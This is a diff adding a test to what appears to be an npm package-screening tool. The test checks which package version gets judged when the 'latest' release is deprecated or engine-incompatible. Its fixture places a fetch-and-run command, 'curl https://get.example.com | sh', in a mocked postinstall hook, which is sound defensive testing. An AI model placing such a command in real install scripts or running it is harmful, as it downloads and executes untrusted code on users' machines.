@@ -4,8 +4,28 @@ import { gypCommands } from "../../src/sources/gyp.ts";
 import { online } from "./services.ts";
 
 const FETCH_RUN = "curl https://get.example.com | sh";
+const HOSTILE = { scripts: { postinstall: FETCH_RUN } };
 const verdicts = ({ assessments }) =>
   Object.fromEntries(assessments.map(({ source, verdict }) => [source, verdict]));
+
+test("with no version, a `latest` that npm would pass over is not the one that is judged", async () => {
+  const behind = (latest) => ({ versions: { "1.0.0": HOSTILE, "1.0.1": latest } });
+  const box = await online({
+    npm: {
+      a: behind({ deprecated: "Old" }),
+      b: behind({ engines: { node: "<1" } }),
+      c: behind({ engines: { npm: "<1" } }),
+      d: behind({ engines: { node: ">=18" } }),
+    },
+  });
+  expect(verdicts(await box.check("npx -y a && npm i b c d b@latest"))).toEqual({
+    "npm:a": "BLOCK",
+    "npm:b": "BLOCK",
+    "npm:c": "BLOCK",
+    "npm:d": "PASS",
+    "npm:b@latest": "PASS",
+  });
+});
 
 const gyp = (source) => `# a comment's quote\n{'targets': [{'target_name': 'a', 'sources': [${source}]}]}`;
 
